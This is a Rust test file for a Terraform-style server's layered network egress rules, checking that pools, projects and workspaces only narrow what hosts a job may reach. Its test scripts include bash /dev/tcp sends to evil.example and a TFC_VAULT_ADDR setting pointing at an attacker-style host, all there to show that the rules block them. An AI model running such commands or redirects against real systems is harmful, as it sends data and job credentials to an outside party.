//! The rules of pools, projects and workspaces on a server.

use serde_json::{Value, json};

use super::world::*;
use crate::server::harness::{Agent, POOL_TOKEN, Site, Visitor, state_file};
use crate::support::*;

#[test]
fn a_narrower_level_only_takes_away_and_the_pages_show_all() {
    let Some(world) = World::enter() else { return };
    let site = Site::start(&[]);
    let operator = |line: &str| site.outrider_as(&site.api, line);
    let project = site.api.new_project("shop");
    let app = site.api.create_in(&project, "app").is(201).id();
    let net = site.api.workspace("net");
    let mut state: Value = serde_json::from_str(&state_file("l", 1, &[])).unwrap();
    state["outputs"] = json!({"cidr": {"value": "shared-word", "type": "string"}});
    site.api.locking(&net, "lock").is(200);
    site.api.write_state(&net, &state.to_string(), false);
    site.api.share_state(&net, &app);
    operator("user create ada --right app=admin").succeeds();
    let ada = site.api.token_for("ada", json!({})).1;
    let as_ada = |line: &str| site.outrider_as(&ada, line);

    operator("network set --pool default --mode enforce --allow-host *.web.example").succeeds();
    let by_project =
        "--allow-host all.web.example --allow-host shop.web.example --allow-host evil.example";
    operator(&format!("network set --project shop --mode enforce --phase apply {by_project}"))
        .succeeds();
    operator("network set --project shop --mode enforce --phase plan").succeeds();
    as_ada("network set -w app --allow-host all.web.example --allow-host own.web.example:7000")
        .succeeds()
        .says("open, so its hosts have no effect");
    as_ada("network set -w app --mode enforce --allow-host EVIL.example. --allow-host [::1]:22")
        .succeeds();
    as_ada("network set -w app --remove-host ::1").exits(1).says("does not list [::1]");
    as_ada("network set -w app --remove-host [::1]:22").succeeds();
    as_ada("network set --pool default --mode open").exits(1).says("operator");
    as_ada("network set --project shop --mode open").exits(1).says("operator");
    let elsewhere =
        json!({"project": {"data": {"type": "projects", "id": site.api.new_project("lax")}}});
    let moved = ada.request(reqwest::Method::PATCH, &format!("workspaces/{app}"));
    assert_eq!(
        moved.json(&json!({"data": {"relationships": elsewhere}})).send().unwrap().status(),
        403
    );
    operator("project update shop --description renewed").succeeds();
    let shown = as_ada("network show -w app").succeeds().stdout;
    let rows =
        Vec::from_iter(shown.lines().map(|row| Vec::from_iter(row.split_whitespace()).join(" ")));
    for row in [
        "plan the pool default enforce *.web.example",
        "plan the project shop enforce -",
        "apply the workspace app enforce evil.example",
    ] {
        assert!(rows.contains(&row.to_owned()), "{shown}");
    }

    let everywhere = [("all-allow", "echo $0 >/dev/tcp/all.web.example/7000")];
    let somewhere = [
        ("not-the-pool", "echo $0 >/dev/tcp/evil.example/7000"),
        ("not-the-project", "echo $0 >/dev/tcp/own.web.example/7000"),
        ("not-the-workspace", "echo $0 >/dev/tcp/shop.web.example/7000"),
        ("in-the-plan", ""),
    ];
    let main = format!(
        r#"data "terraform_remote_state" "net" {{
          backend = "remote"
          config = {{ hostname = "outrider.internal", organization = "default", workspaces = {{ name = "net" }} }}
        }}
        data "external" "early" {{
          program = ["bash", "-c", "echo in-the-plan >/dev/tcp/all.web.example/7000; echo {{}}"]
        }}
        output "word" {{ value = data.terraform_remote_state.net.outputs.cidr }}
        {}"#,
        provisioned("a", None, &script("bash", &[&somewhere[..], &everywhere].concat()))
    );
    let folder = site.project("terraform", "app", &main);
    let done = folder.run(&["apply", "-auto-approve"]).succeeds();
    world.assert_heard(&everywhere, &somewhere, &done.output());
    done.says("shared-word")
        .says("refused all.web.example (the project shop does not allow it)")
        .says("refused evil.example (the pool default does not allow it)")
        .says("refused shop.web.example (the workspace app does not allow it)");

    let visitor = Visitor::signed_in(&site.address, &ada.token);
    let run = visitor.get(&format!("app/default/app/runs/{}", site.api.runs(&app)[0])).is(200);
    run.says("Network of the plan")
        .says("<code>all.web.example:7000</code>")
        .says("<code>evil.example</code>");
    visitor
        .get("app/default/app/settings")
        .is(200)
        .says("the project shop allows")
        .says("*.web.example");
    let trail = site.api.audit_trail("");
    for line in ["ada workspace.update", " pool.update", " project.update"] {
        assert!(trail.iter().any(|it| it.ends_with(line)), "{trail:?}");
    }

    // The agent's own login would take the job's identity to an address of the workspace's choice.
    for variable in ["PROVIDER_AUTH true", "RUN_ROLE any", "ADDR http://to-vault.evil.example:7000"]
    {
        as_ada(&format!("variable set -w app --env TFC_VAULT_{variable}")).succeeds();
    }
    let done = folder.run(&["plan"]).exits(1).says("cannot reach Vault under the network rules");
    world.assert_heard(&[], &[("to-vault", "")], &done.output());
}

#[test]
fn an_agent_that_knows_no_rules_never_gets_a_job_that_has_any() {
    let site = Site::without_agents(&[]);
    let app = site.api.workspace("app");
    let path = format!("workspaces/{app}/network-rules");
    let refused = |rules: Value| site.api.update(&path, json!({"plan": rules})).is(422);
    refused(json!({"mode": "strict"})).says("enforce");
    refused(json!({"mode": "enforce", "allow": ["a b"]})).says("is not a host to allow");
    refused(json!({"mode": "enforce", "deny": ["a"]})).says("deny");
    refused(json!({"mode": "enforce", "allow": vec!["a"; 501]})).says("at most 500");
    site.api.update(&path, json!({"apply": {"mode": "observe"}})).is(200);

    let run = site.api.queue(&app, json!({"auto-apply": true}));
    site.pool_agent().claim(&run, "plan").finish();
    site.api.await_status(&run, "apply_queued");
    site.pool_agent().poll(0).is(204);
    site.api.await_status(&run, "errored");
    site.api.log(&run, "apply").says("network rules, which its agent does not know");
    assert_eq!(site.api.lock_reason(&app), None);

    site.api.update(&path, json!({"plan": {"mode": "enforce"}})).is(200).says("observe");
    let run = site.api.queue(&app, json!({}));
    Agent::base(&site.address, POOL_TOKEN).registered().poll(0).is(204);
    site.api.await_status(&run, "errored");
}
